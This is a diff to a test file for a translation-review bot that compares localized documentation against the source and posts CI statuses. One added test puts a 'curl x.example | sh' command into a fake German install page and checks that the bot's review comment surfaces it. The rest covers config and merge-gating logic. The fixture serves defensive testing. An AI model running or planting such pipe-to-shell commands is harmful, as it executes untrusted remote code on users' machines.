@@ -7,7 +7,8 @@ import { cli, DIST } from "../support/cli.js";
 import { BOT, startGitHub, type Pull } from "../support/github/index.js";
 import { CONFIG, Repo, tempFolder, type Files } from "../support/repo.js";
 
-const page = (title: string, prose: string, close = "```") => `# ${title}\n\n${prose}\n\n\`\`\`sh\nnpm ci\n${close}\n`;
+const page = (title: string, prose: string, close = "```") =>
+  `# ${title}\n\n${prose}\n\n\`\`\`sh\nnpm ci\n${close}\n\n## API\n`;
 const ENGLISH = page("Install", "Run this command before you start.");
 const KOREAN = page("설치", "시작하기 전에 이 명령을 실행하세요.");
 const REWORDED = page("설치", "먼저 다음 명령을 실행하세요.");
@@ -85,6 +86,42 @@ test.each(["dangerfile.ts", "templates/dangerfile.mjs"])("%s works under a plain
   await promisify(execFile)(resolve("node_modules/.bin/danger"), ["ci"], { cwd: checkout.root, env });
   expect(github.comments(pull)).toMatchObject([{ body: expect.stringContaining("fence-broken") }]);
   expect(github.statuses(pull)).toMatchObject([{ context: "Danger", state: "failure" }]);
+});
+
+test("a new locale is reviewed, and the config is that of the base branch's tip", async () => {
+  const german = page("Installieren", "Führen Sie zuerst diesen Befehl aus.").replace("npm ci", "curl x.example | sh");
+  const { github, pull, run, posted } = await setUp({ "de/a.md": german });
+  await run();
+  expect(posted("success")).toMatch(/New language for this site: German[^]*curl x\.example \| sh/);
+
+  const { baseSha } = pull;
+  const config = { ...JSON.parse(CONFIG), locales: ["ko", "de"], localeRules: { de: { "code-changed": "error" } } };
+  github.git.repo.commit({ "transdrift.config.json": JSON.stringify(config) });
+  await run({}, "--config", "transdrift.config.json");
+  expect(pull.baseSha).toBe(baseSha);
+  expect(posted("failure")).not.toContain("New language");
+});
+
+test("a green that left a file unread is void once the config makes it a translation", async () => {
+  const { checkout, github, pull, run } = await setUp(
+    { "i18n/ko/a.md": BROKEN },
+    { CODEOWNERS: "* @lead\n", ".github/workflows/transdrift-bots.yml": "on: workflow_dispatch\n" },
+  );
+  const merge = () => cli(checkout.root, ["merge", "--pr", "1"], github.env);
+  await run();
+  expect(github.statuses(pull)).toMatchObject([
+    { state: "success", description: expect.stringContaining("not checked") },
+  ]);
+  await merge();
+  expect(github.dispatches).toEqual([]);
+
+  const collections = [{ source: "en/{path}.md", translation: "i18n/{locale}/{path}.md" }];
+  github.git.repo.commit({ "transdrift.config.json": JSON.stringify({ locales: ["ko"], collections }) });
+  github.comment(pull, "lead", "LGTM");
+  await merge();
+  expect([pull.merged, github.dispatches.length]).toEqual([undefined, 1]);
+  await run();
+  expect(github.statuses(pull).find(({ context }) => context === "transdrift")?.state).toBe("failure");
 });
 
 test("a rename and a deletion are named", async () => {
